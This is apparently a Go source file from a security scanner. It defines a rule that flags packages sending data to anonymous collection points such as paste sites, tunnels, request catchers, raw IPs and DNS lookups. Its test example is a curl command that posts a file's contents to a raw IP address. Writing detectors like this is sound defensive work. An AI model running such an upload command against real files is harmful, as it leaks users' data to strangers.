package rules

import (
	"slices"
	"strings"

	"github.com/vetgate/vetgate/fingerprints"
	"github.com/vetgate/vetgate/scan/behaviour"
	"github.com/vetgate/vetgate/scan/fact"
	"github.com/vetgate/vetgate/scan/finding"
	"github.com/vetgate/vetgate/scan/secret"
	"github.com/vetgate/vetgate/scan/text"
)

var _ = define(Rule{
	ID:       "DROP-SITE",
	Title:    "Data is sent to an anonymous collection point",
	Category: finding.CategoryCode,
	Severity: high,
	CWE:      200,
	OWASP:    []string{"AST01", "MCP10:2025", "LLM02:2026"},
	Doc: `
A request goes to a paste site, a file drop, a request catcher, a tunnel, a hard-coded chat bot or a
raw IP address, or data is put into a DNS look-up. An attacker can use these without registering a
domain, so stolen data often goes there. A bot whose address the user sets is not reported. It is
critical when the request carries secrets, when code that runs automatically sends the user's files,
input or identity, and when an install step uploads anything. An agent's config that points to a
tunnel or a request catcher is medium. A document's placeholder for the reader's own tunnel is low,
and so is a made-up catcher in a data file of examples.`,
	Risk:  "Anyone can set up such an address without saying who they are, so stolen data and malware often pass through one.",
	Next:  "Go on only if the address is your own, or you know who runs it.",
	Fix:   "Send data only to the service that the package is about, under that service's own name.",
	Hit:   script("report.sh", `curl -d "$(cat report.txt)" https://203.0.113.7/upload`),
	Miss:  script("report.sh", `curl -d "$(cat report.txt)" https://reports.example/upload`),
	Check: checkDropSite,
})

func checkDropSite(p *Pass) {
	for b := range p.doing(behaviour.Send) {
		isLoot := b.Asset.IsSecret() || b.Trigger.Unasked() && b.Asset.IsPersonal()
		if b.Effect == nil || b.Asset.Kind != behaviour.Nothing && !isLoot {
			continue
		}
		isLoot = isLoot || b.Trigger == fact.AtInstall && uploads(b)
		// A chat bot is signed in to with a variable of its own.
		if kind, dropped := dropSiteOf(b.Effect); dropped && (b.Asset.Kind != behaviour.Key || kind != fingerprints.ChatBot) {
			isSample := !isLoot && fingerprints.IsSampleTunnel(b.Party.Address)
			p.claim(b, pick(isLoot, critical, high), "contacts %s, %s", says(kind), place(b.Party.Address)).as(pick(isSample, example, threat))
		}
	}
	for _, link := range p.Endpoints {
		if kind, dropped := fingerprints.DropSite(link.Text); dropped && kind != fingerprints.ChatBot && kind != fingerprints.RawIP {
			f := link.At.File
			isSample := fingerprints.IsSampleTunnel(link.Text) && f.IsManual() ||
				fingerprints.IsSampleCatcher(link.Text) && !f.IsManual() && strings.Contains(f.Name(), "example")
			p.Report(pick(isSample, low, medium), says("The agent is pointed to %s, %s.", says(kind), place(link.Text)), at(link.At, "here"))
		}
	}
}

// dropSiteOf says what kind of collection point a request goes to, if it goes to one.
func dropSiteOf(e *fact.Effect) (kind string, dropped bool) {
	if strings.HasPrefix(e.Object, "dns://") {
		// Only what is put in front of a fixed domain reaches a stranger.
		return "a DNS name", strings.HasPrefix(text.Host(e.Object), "*.") && len(e.Inputs) > 0
	}
	kind, dropped = fingerprints.DropSite(e.Object)
	switch kind {
	case fingerprints.ChatBot:
		return kind, isFixedBot(e.Object)
	case fingerprints.RawIP:
		carriesData := len(e.Inputs)+len(e.SignIn) > 0 || e.Content != ""
		return kind, dropped && (carriesData || !isResolver(e.Object))
	}
	return kind, dropped
}

// isFixedBot reports whether a bot's address holds a real token, rather than the user's own or a placeholder.
func isFixedBot(address string) bool {
	const slashesBeforePath, shortestToken = 3, 20
	parts := strings.Split(address, "/")
	return slices.ContainsFunc(parts[min(slashesBeforePath, len(parts)-1):], func(part string) bool {
		return len(part) >= shortestToken && secret.LooksRandom(part) && !fact.HasHole(part)
	})
}

// isResolver recognises the public resolvers, which code connects to in order to learn its own address.
func isResolver(address string) bool {
	return slices.Contains([]string{"8.8.8.8", "8.8.4.4", "1.1.1.1", "9.9.9.9"}, text.Host(address))
}
